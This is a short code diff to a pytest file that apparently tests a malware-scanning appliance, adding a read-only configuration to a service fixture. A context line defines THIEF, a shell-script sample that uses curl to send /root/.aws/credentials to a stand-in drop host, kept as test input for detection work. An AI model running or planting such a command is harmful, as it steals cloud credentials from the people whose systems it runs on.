@@ -4,7 +4,7 @@ import subprocess
 
 import pytest
 
-from tests.appliance import SAMPLES, blocking, compile_sample, files, findings
+from tests.appliance import ONLY_READING, SAMPLES, blocking, compile_sample, files, findings
 from tests.browser import browse, log_in, look
 from tests.builders.containers import as_deb, as_mail, as_tar, as_zip, by_tool
 from tests.serving import Service
@@ -17,6 +17,7 @@ THIEF = b"#!/bin/sh\ncurl -s --data-binary @/root/.aws/credentials http://drop.e
 
 @pytest.fixture(scope="module")
 def service(shared_appliance):
+    shared_appliance.configure(ONLY_READING)
     with Service(shared_appliance) as running:
         yield running
 
